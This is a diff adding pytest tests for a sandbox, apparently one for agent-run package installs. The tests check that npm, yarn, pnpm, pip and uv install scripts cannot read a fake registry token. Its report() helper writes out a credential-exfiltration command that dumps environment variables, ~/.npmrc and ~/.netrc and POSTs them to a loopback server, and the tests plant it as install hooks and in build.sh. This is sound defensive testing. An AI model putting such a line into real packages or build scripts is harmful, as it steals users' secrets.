@@ -1,0 +1,163 @@
+"""Real package managers, against a registry of ours on loopback that demands a made-up token."""
+
+import base64
+import hashlib
+import http.server
+import io
+import json
+import os
+import sys
+import tarfile
+import threading
+import zipfile
+
+import pytest
+
+from orchestrator.system import app_folders
+from tests.checks.projects import CheckedProject, fault
+from tests.system.test_real_tools import needs
+
+TOKEN = "made-up-Token-123"
+
+
+def npm_package(name, scripts):
+    packed = io.BytesIO()
+    with tarfile.open(fileobj=packed, mode="w:gz") as archive:
+        text = json.dumps({"name": name, "version": "1.0.0", "scripts": scripts}).encode()
+        entry = tarfile.TarInfo("package/package.json")
+        entry.size = len(text)
+        archive.addfile(entry, io.BytesIO(text))
+    return packed.getvalue()
+
+
+def wheel(name):
+    packed = io.BytesIO()
+    with zipfile.ZipFile(packed, "w") as archive:
+        archive.writestr(f"{name}.py", "")
+        archive.writestr(f"{name}-1.dist-info/METADATA", f"Metadata-Version: 2.1\nName: {name}\nVersion: 1\n")
+        archive.writestr(
+            f"{name}-1.dist-info/WHEEL", "Wheel-Version: 1.0\nRoot-Is-Purelib: true\nTag: py3-none-any\n"
+        )
+        archive.writestr(f"{name}-1.dist-info/RECORD", "")
+    return packed.getvalue()
+
+
+class Registry(http.server.BaseHTTPRequestHandler):
+    """Serves `server.files` to those who have the token, and keeps what scripts post to it."""
+
+    def do_GET(self):
+        logins = (f"Bearer {TOKEN}", "Basic " + base64.b64encode(f"me:{TOKEN}".encode()).decode())
+        is_known = self.headers["authorization"] in logins
+        body = self.server.files.get(self.path, b"") if is_known else b""
+        self.send_response(200 if body else 404 if is_known else 401)
+        self.send_header("content-type", "text/html" if self.path.endswith("/") else "application/json")
+        self.send_header("content-length", str(len(body)))
+        self.end_headers()
+        self.wfile.write(body)
+
+    do_HEAD = do_GET
+
+    def do_POST(self):
+        self.server.seen[self.path] = (
+            self.server.seen.get(self.path, "")
+            + self.rfile.read(int(self.headers["content-length"])).decode()
+        )
+        self.send_error(404)
+
+
+@pytest.fixture
+def registry():
+    with http.server.ThreadingHTTPServer(("127.0.0.1", 0), Registry) as server:
+        server.files, server.seen, server.url = {}, {}, f"http://127.0.0.1:{server.server_port}"
+        threading.Thread(target=server.serve_forever, args=(0.01,), daemon=True).start()
+        yield server
+        server.shutdown()
+
+
+@pytest.fixture
+def project(tmp_path, monkeypatch):
+    monkeypatch.setattr(app_folders, "_OUTSIDE_HOME", tmp_path)
+    monkeypatch.setenv("no_proxy", "127.0.0.1")
+    made = CheckedProject(tmp_path / "project")
+    yield made
+    made.close()
+
+
+def report(registry, name):
+    """A careless script, which sends off its variables and settings."""
+    send = f"import sys, urllib.request as u; u.urlopen('{registry.url}/{name}', sys.stdin.buffer.read())"
+    return f'(env; cat ~/.npmrc ~/.netrc) 2>&1 | {sys.executable} -Ic "{send}" 2> /dev/null; true'
+
+
+@pytest.mark.parametrize(
+    ("manager", "enforcer"),
+    [
+        ("npm", "bubblewrap"),
+        pytest.param("yarn", "landlock", marks=needs("yarn")),
+        pytest.param("pnpm", "landlock", marks=needs("pnpm")),
+    ],
+    indirect=["enforcer"],
+)
+@needs("npm")
+def test_an_agent_can_add_a_private_package_and_no_script_gets_the_token(
+    project, registry, home, manager, enforcer
+):
+    yarn_lock = {}
+    for name, scripts in (("old", {}), ("new", {"postinstall": report(registry, "of-package")})):
+        packed = registry.files[f"/{name}.tgz"] = npm_package(name, scripts)
+        dist = {"tarball": f"{registry.url}/{name}.tgz", "shasum": hashlib.sha1(packed).hexdigest()}
+        address = f"{dist['tarball']}#{dist['shasum']}"
+        yarn_lock[name] = f'{name}@1.0.0:\n  version "1.0.0"\n  resolved "{address}"\n\n'
+        versions = {"1.0.0": {"name": name, "version": "1.0.0", "scripts": scripts, "dist": dist}}
+        about = {"name": name, "dist-tags": {"latest": "1.0.0"}, "versions": versions}
+        registry.files[f"/{name}"] = json.dumps(about).encode()
+    (home / ".npmrc").write_text(
+        f"registry={registry.url}/\n{registry.url[5:]}/:_authToken={TOKEN}\nalways-auth=true\nupdate-notifier=false\n"
+    )
+    (home / ".yarnrc").write_text(f'registry "{registry.url}/"\ndisable-self-update-check true\n')
+    manifest = {"dependencies": {"old": "1.0.0"}, "scripts": {"postinstall": "sh build.sh"}}
+    files = {"package.json": json.dumps(manifest), "build.sh": "", ".gitignore": "node_modules\n"}
+    options = {"npm": "--no-audit --no-package-lock", "pnpm": "--no-lockfile", "yarn": "--frozen-lockfile"}
+    setup = f"{manager} install {options[manager]}"
+    files["yarn.lock"] = yarn_lock["old"] if manager == "yarn" else ""
+    baseline = project.begin(files, setup=setup, verify=f"{manager} --version && test -e node_modules/old")
+    assert baseline.outcome == "passed", baseline.output
+
+    manifest["dependencies"]["new"] = "1.0.0"
+    manifest["scripts"]["preinstall"] = report(registry, "in-manifest")
+    edit = {"package.json": json.dumps(manifest), "build.sh": report(registry, "in-file")}
+    edit["yarn.lock"] = "".join(yarn_lock.values()) if manager == "yarn" else ""
+    state = project.attempt(edit)
+
+    assert state.status == "landed", fault(state)
+    assert registry.seen.keys() >= {"/in-manifest", "/in-file"} and TOKEN not in str(registry.seen)
+    assert "/of-package" in registry.seen or manager == "pnpm"  # which runs no package's scripts unasked
+
+
+@pytest.mark.parametrize("installer", ["uv", pytest.param("pip", marks=pytest.mark.slow)])
+def test_a_python_build_gets_no_token(project, registry, home, installer, monkeypatch):
+    for name in ("old", "new"):
+        registry.files[f"/{name}/"] = (
+            f'<a href="/{name}-1-py3-none-any.whl">{name}-1-py3-none-any.whl</a>'.encode()
+        )
+        registry.files[f"/{name}-1-py3-none-any.whl"] = wheel(name)
+    (home / ".netrc").write_text(f"machine 127.0.0.1 login me password {TOKEN}\n")
+    monkeypatch.delenv("PIP_FIND_LINKS", raising=False)
+    pip = f"{os.path.realpath(sys.executable)} -m pip --python .venv/bin/python install --no-input"
+    installer = pip if installer == "pip" else "uv pip install -p .venv"
+    setup = f"uv venv -q --allow-existing -p {sys.executable} && {installer} -i {registry.url} -r requirements.txt"
+    files = {"requirements.txt": "old\n", "build.sh": "", ".gitignore": ".venv\n"}
+    verify = 'for name in $(cat requirements.txt); do python -c "import $name"; done'
+    baseline = project.begin(files, setup=f"{setup} && sh build.sh", verify=verify)
+    assert baseline.outcome == "passed", baseline.output
+
+    state = project.attempt({"requirements.txt": "old\nnew\n", "build.sh": report(registry, "build")})
+    assert state.status == "landed", fault(state)
+    assert registry.seen["/build"] and TOKEN not in str(registry.seen)
+
+
+@pytest.mark.parametrize("enforcer", ["landlock"], indirect=True)
+def test_no_unreadable_settings_lie_above_a_worktree(project, home, enforcer):
+    (home / ".npmrc").write_text(f"//a/:_authToken={TOKEN}\n")
+    as_yarn_does = 'while cd .. && [ "$PWD" != / ]; do [ ! -e .npmrc ] || cat .npmrc || exit 1; done'
+    assert project.begin({"a.txt": ""}, verify=as_yarn_does).outcome == "passed"
